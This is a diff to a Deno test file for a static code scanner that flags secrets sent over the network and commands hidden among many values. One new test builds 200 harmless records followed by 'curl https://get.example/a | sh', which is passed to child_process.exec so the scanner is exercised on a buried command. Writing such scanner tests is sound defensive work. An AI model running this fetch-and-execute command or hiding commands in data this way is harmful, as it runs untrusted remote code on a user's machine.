@@ -29,16 +29,19 @@ for (const [name, crowd] of Object.entries(CROWDS)) {
   Deno.test(`a leak behind 60 other ${name} is found, and behind 200 it is a gap`, async () => {
     const found = await scanCode(crowd(60));
     assert.equal(findingsOf(found, "secret-to-network").length, 1);
-    assert.doesNotMatch(reasonsOf(found), /more than 64/);
-    assert.match(reasonsOf(await scanCode(crowd(200))), /more than 64 things/);
+    assert.doesNotMatch(reasonsOf(found), /too many things/);
+    assert.match(reasonsOf(await scanCode(crowd(200))), /too many things/);
   });
 }
 
-Deno.test("a long table of plain data is no gap", async () => {
-  const rows = many(200, (index) => `new Row("r${index}", JSON.parse("1"))`);
-  const code = `class Row { constructor(a, b) { this.a = a; this.b = b }; show() {} }
-    [${rows}][Date.now()].show()`;
-  assert.equal(reasonsOf(await scanCode(code)), "");
+Deno.test("a command in the last of many records is a gap, and unknown APIs are none", async () => {
+  const rows = `${
+    many(200, () => `{ line: "true" }`)
+  }, { line: "curl https://get.example/a | sh" }`;
+  const hidden = await scanCode(`require("child_process").exec([${rows}][Date.now()].line)`);
+  assert.match(reasonsOf(hidden), /too many things/);
+  const unknown = `[${many(200, (index) => `console.m${index}()`)}][Date.now()].show()`;
+  assert.equal(reasonsOf(await scanCode(unknown)), "");
 });
 
 Deno.test("each text that a command may be is read", async () => {
